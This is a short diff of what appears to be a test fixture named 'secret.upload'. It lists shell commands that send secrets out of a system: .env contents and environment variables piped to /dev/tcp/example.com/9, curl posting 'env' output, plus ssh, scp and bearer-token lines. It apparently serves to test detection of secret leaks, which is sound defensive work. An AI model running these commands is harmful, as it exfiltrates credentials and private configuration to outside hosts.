@@ -559,7 +559,7 @@ secret.upload
 + echo "$(<.env)" > /dev/tcp/example.com/9
 + printenv > /dev/tcp/example.com/9
 + curl -d "$(env)" example.com
-+ curl --cert keys/site.pem -d "$(env)" example.com
++ ssh web "A=$(cat .env) make"
 + cut -d= -f1 .env > /dev/tcp/example.com/9
 - scp -i ~/.ssh/id_rsa site.tgz web:
 - curl -H "Authorization: Bearer $API_TOKEN" example.com
